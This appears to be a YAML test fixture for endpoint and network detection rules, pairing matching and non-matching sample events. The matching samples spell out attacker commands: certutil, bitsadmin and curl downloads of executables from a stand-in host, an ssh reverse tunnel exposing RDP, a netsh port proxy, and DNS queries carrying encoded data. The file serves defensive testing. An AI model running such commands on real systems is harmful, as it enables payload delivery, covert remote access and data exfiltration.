built-in-tool-downloads:
  match:
    - Image: C:\Windows\System32\certutil.exe
      CommandLine: certutil.exe /urlcache /f http://get.example/a a.exe
    - Image: C:\Windows\System32\bitsadmin.exe
      CommandLine: bitsadmin.exe /transfer a https://get.example/a C:\a.exe
    - Image: C:\Windows\System32\curl.exe
      CommandLine: curl.exe -so a.exe https://get.example/a
  miss:
    - Image: C:\Windows\System32\curl.exe
      CommandLine: curl.exe -s https://intranet.example/health
    - Image: C:\Windows\System32\certutil.exe
      CommandLine: certutil.exe -urlcache * delete
shared-folder-program-connects:
  match:
    - Initiated: 'true'
      Image: C:\Users\Public\sync.exe
      DestinationIp: 203.0.113.9
  miss:
    - Initiated: 'true'
      Image: C:\Users\Public\sync.exe
      DestinationIp: 10.1.2.3
tunnel-opened:
  match:
    - Image: C:\Windows\System32\ssh.exe
      CommandLine: ssh.exe -NR 9000:localhost:3389 relay.example
    - Image: C:\Windows\System32\netsh.exe
      CommandLine: netsh.exe interface portproxy add v4tov4 listenport=8443
  miss:
    - Image: C:\Windows\System32\ssh.exe
      CommandLine: ssh.exe -p 22 build.example
remote-control-installed:
  match:
    - EventID: 7045
      ImagePath: '"C:\ProgramData\AnyDesk\AnyDesk.exe" --service'
  miss:
    - EventID: 7036
      param1: AnyDesk Service
dns-carries-data:
  match:
    - query: 4a6f4a6f4a6f4a6f4a6f4a6f4a6f4a6f4a6f4a6f4a6f4a6f4a6f4a6f.t.tunnel.example
      qtype_name: TXT
  miss:
    - query: 4a6f4a6f4a6f4a6f4a6f4a6f4a6f4a6f4a6f4a6f4a6f4a6f4a6f4a6f.cdn.example
      qtype_name: A
    - query: selector1._domainkey.corp.example
      qtype_name: TXT
program-from-bare-address:
  match:
    - host: 203.0.113.9:8080
      uri: /a/update.exe?id=1
  miss:
    - host: 10.0.0.8
      uri: /agent.exe
    - host: downloads.vendor.example
      uri: /setup.exe
    - host: 203.0.113.9
      uri: /index.html
